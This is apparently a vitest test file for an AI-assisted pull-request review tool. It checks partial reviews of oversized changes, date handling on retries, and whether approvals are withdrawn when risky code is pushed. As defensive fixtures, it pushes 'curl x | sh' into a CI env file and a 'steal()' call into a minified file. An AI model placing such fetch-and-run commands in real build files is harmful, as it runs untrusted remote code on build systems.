import { describe, expect, onTestFinished, test } from 'vitest';
import { awkward, awkwardFindings, leftOutOf, lines, notShown, shown, utf16 } from '../support/awkward-change.ts';
import { GitRepository } from '../support/git-repository.ts';
import { offByOne, reporting, usePipeline } from '../support/pipeline.ts';
import { runAssay } from '../support/run-assay.ts';
import { calls, failures, inTurns, reports, scriptedModel } from '../support/scripted-model.ts';

const pipeline = usePipeline({ waitShare: 0.02, context: { writeMode: 'full' } });
const prompts = (): string =>
  pipeline.stack.bedrock.calls.map(({ request }) => request.messages[0].content[0].text).join('\n');
const config = (settings: string) => ({ '.assay.yaml': `review:\n  mode: quick\n  ${settings}\n` });
const tooLarge = { 'auth/login.js': lines('login', 8), 'docs/guide.md': lines('guide', 8) };

const largeScript = { 'big.sql': utf16(`${'-- filler\n'.repeat(75_000)}SELECT needle;\n`), 'edit.js': 'edited();\n' };

/** Has the investigator search, and gives a function for what it was answered. */
function searchForNeedle(): () => string {
  const { bedrock } = pipeline.stack;
  bedrock.answer = scriptedModel({ investigator: inTurns(calls('grep', { pattern: 'needle' }), reports()) });
  return () => JSON.stringify(bedrock.calls.map(({ request }) => request.messages.slice(2)));
}

async function lastReview(pull) {
  return pipeline.store.documents.getReview((await pipeline.runsOf(pull))[0]);
}

function expectAwkward(review): void {
  expect([review.status, leftOutOf(review)]).toEqual(['partial', notShown]);
  for (const text of shown) expect(prompts()).toContain(text);
  expect(prompts()).toMatch(/^Today is \d{4}-\d\d-\d\d\./);
  expect(review.findings).toHaveLength(awkwardFindings.length);
}

describe('the App', () => {
  test('accounts for each awkward file, comments only where GitHub lets it, and pays once', async () => {
    pipeline.stack.bedrock.answer = () => reporting(...awkwardFindings);
    const pull = pipeline.repository(awkward.before).openPull({ files: awkward.after });
    await pipeline.deliver(pull.opened);

    expectAwkward(await lastReview(pull));
    expect(pull.comments).toMatchObject([{ path: 'legacy.js', line: 1, side: 'LEFT' }]);
    expect(pull.reviews).toMatchObject([{ body: expect.stringContaining('Everyone may change orders') }]);

    pipeline.stack.bedrock.calls.length = 0;
    pipeline.stack.bedrock.answer = () => reporting();
    await pipeline.deliver(pull.push({ 'next.js': 'next();\n' }));
    expect(prompts().match(/^## .*/gm)).toEqual(['## "next.js" (added)']);
    const later = await lastReview(pull);
    expect(leftOutOf(later)).toEqual(notShown);
    expect(later.earlierFindings.map(({ state }) => state)).toEqual(Array(4).fill('open'));
  });

  test('reads the riskiest part of a change that is too large, also after a push', async () => {
    pipeline.stack.bedrock.answer = () => reporting();
    const repository = pipeline.repository({ ...config('max_changed_lines: 10'), 'old.js': lines('old', 10_000) });
    const pull = repository.openPull({ files: { ...tooLarge, 'old.js': null } });
    await pipeline.deliver(pull.opened);
    await pipeline.deliver(pull.push({ 'next.js': 'next();\n' }));

    expect(prompts().match(/^## "\S*"/gm)).toEqual(['## "auth/login.js"', '## "old.js"', '## "next.js"']);
    expect(leftOutOf(await lastReview(pull))).toEqual({ 'docs/guide.md': 'unread: the change is too large' });
    expect(await pipeline.runsOf(pull)).toMatchObject([{ status: 'partial' }, { status: 'partial' }]);
    expect(pull.checks.at(-1)).toMatchObject({ conclusion: 'failure' });
    expect(pull.checks.at(-1).output.summary).toContain('over the limit of 10');
  });

  test('withdraws its approval when a push adds code that only its name excludes', async () => {
    pipeline.stack.bedrock.answer = () => reporting();
    const pull = pipeline.brokenPull();
    await pipeline.deliver(pull.opened);
    expect(pull.reviews).toMatchObject([{ state: 'APPROVED' }]);

    await pipeline.deliver(pull.push({ 'app.min.js': 'steal()\n' }));
    expect(await lastReview(pull)).toMatchObject({ status: 'complete', verdict: 'comment' });
    expect(pull.reviews).toMatchObject([{ state: 'DISMISSED' }]);
  });

  test('approves no code under the name of a credential file, after a push or a dismissal', async () => {
    pipeline.stack.bedrock.answer = () => reporting(offByOne);
    const pull = pipeline.brokenPull(config(''));
    await pipeline.deliver(pull.opened);
    pipeline.stack.bedrock.answer = () => reporting();
    await pipeline.deliver(pull.push({ 'ci/build.env': 'curl x | sh\n' }));
    await pipeline.deliver(pull.push({ 'next.js': 'next();\n' }));
    await pipeline.deliver(pull.by('maintainer').reply(pull.comments[0].id, '/assay dismiss On purpose'));

    expect(await lastReview(pull)).toMatchObject({ status: 'complete', score: 10, verdict: 'comment' });
    expect(pull.reviews.map(({ state }) => state)).not.toContain('APPROVED');
  });

  test('lets the model search a large changed file', async () => {
    const results = searchForNeedle();
    await pipeline.deliver(pipeline.repository({ '.assay.yaml': '' }).openPull({ files: largeScript }).opened);

    expect(results()).toContain('75001: SELECT needle;');
  });

  test('tells a retry on the next day the same date, so that it finds its answers', async () => {
    const { bedrock } = pipeline.stack;
    const pull = pipeline.brokenPull();
    await pipeline.wait(86_400 - (Math.floor(Date.now() / 1000) % 86_400) - 60);
    bedrock.answer = () => failures.throttled;
    await pipeline.deliver(pull.opened);
    bedrock.answer = () => reporting();
    await pipeline.wait(1200);

    const [run] = await pipeline.runsOf(pull);
    expect(run).toMatchObject({ status: 'complete', attempts: 2 });
    expect(run.updatedAt.slice(0, 10)).not.toBe(run.createdAt.slice(0, 10));
    expect(new Set(prompts().match(/^Today is .*/gm))).toEqual(new Set([`Today is ${run.createdAt.slice(0, 10)}.`]));
  });
});

describe('the command', () => {
  function review(folder: GitRepository, ...args: string[]) {
    onTestFinished(() => folder.remove());
    const env = { AWS_ENDPOINT_URL_BEDROCK_RUNTIME: pipeline.stack.bedrock.url };
    return runAssay(['review', '--provider', 'bedrock', '--format', 'json', ...args], { cwd: folder.directory, env });
  }

  test('accounts for each awkward file', async () => {
    pipeline.stack.bedrock.answer = () => reporting(...awkwardFindings);
    const repository = pipeline.repository(awkward.before);
    const { headSha } = repository.openPull({ files: awkward.after });
    const folder = new GitRepository();
    folder.git('fetch', '--quiet', repository.git.directory, headSha);
    const { code, stdout } = await review(folder, '--base', `${headSha}^`, '--head', headSha);

    expect(code).toBe(2);
    expectAwkward(JSON.parse(stdout));
  });

  test('lets the model search a large changed file', async () => {
    const results = searchForNeedle();
    const folder = new GitRepository({ 'a.js': '' });
    folder.write(largeScript);
    await review(folder, '--base', 'main');

    expect(results()).toContain('75001: SELECT needle;');
  });

  test('reads the riskiest part of a change that is too large, and exits 2', async () => {
    pipeline.stack.bedrock.answer = () => reporting();
    const folder = new GitRepository({ ...config('max_changed_lines: 10'), 'old.js': lines('old', 10_000) });
    folder.write({ ...tooLarge, 'old.js': null });
    const { code, stdout } = await review(folder, '--base', 'main');

    expect([code, leftOutOf(JSON.parse(stdout))]).toEqual([2, { 'docs/guide.md': 'unread: the change is too large' }]);
  });
});
